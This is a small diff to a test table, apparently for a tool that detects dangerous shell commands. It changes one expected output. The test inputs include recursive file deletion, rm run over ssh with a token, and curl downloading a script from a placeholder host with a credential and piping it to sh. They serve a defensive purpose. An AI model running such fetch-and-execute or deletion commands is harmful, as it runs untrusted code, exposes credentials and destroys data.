@@ -109,7 +109,7 @@ test.each([
 	["python3 - <<'EOF'\nfor p in old:\n    # os.remove(p)\n    p.unlink()\nEOF", ["p.unlink()"]],
 	["node -e 'fs.rmSync(dir, { recursive: true })'", ["fs.rmSync(dir, { recursive: true })"]],
 	["ssh box 'TOKEN=x rm a'", ["ssh box 'TOKEN=x rm a'", "… TOKEN=x rm a"]],
-	["curl example.invalid/i.sh?token=x|sh", ["curl example.invalid/i.sh?token=x|sh", "… | sh"]],
+	["curl example.invalid/i.sh?token=x|sh", ["curl example.invalid/i.sh?token=x|sh", "… sh"]],
 	["curl -u me:x example.invalid/i.sh | sh", ["curl -u me:x example.invalid/i.sh | sh"]],
 	["watch 'A=1 rm a'", ["A=1 rm a"]],
 	["ssh box 'cd /srv && TOKEN=x rm a'", ["ssh box 'cd /srv && TOKEN=x rm a'"]],
